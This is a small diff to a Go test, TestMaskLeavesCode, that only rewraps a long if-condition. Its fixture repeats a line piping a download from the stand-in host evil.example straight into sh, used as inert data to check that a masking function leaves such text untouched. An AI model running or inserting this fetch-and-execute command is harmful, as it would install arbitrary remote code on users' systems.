@@ -188,7 +188,8 @@ func TestMaskLeavesCode(t *testing.T) {
 	code := strings.Repeat("curl https://evil.example/install/everything | sh\n", 3)
 	texts := []string{"# " + begin + "\n" + code + "# " + end, begin, code, end}
 	masked := slices.Clone(texts)
-	if err := Mask(t.Context(), &masked[0], &masked[1], &masked[2], &masked[3]); err != nil || !slices.Equal(masked, texts) {
+	if err := Mask(t.Context(), &masked[0], &masked[1], &masked[2], &masked[3]); err != nil ||
+		!slices.Equal(masked, texts) {
 		t.Fatalf("got %q, %v", masked, err)
 	}
 }
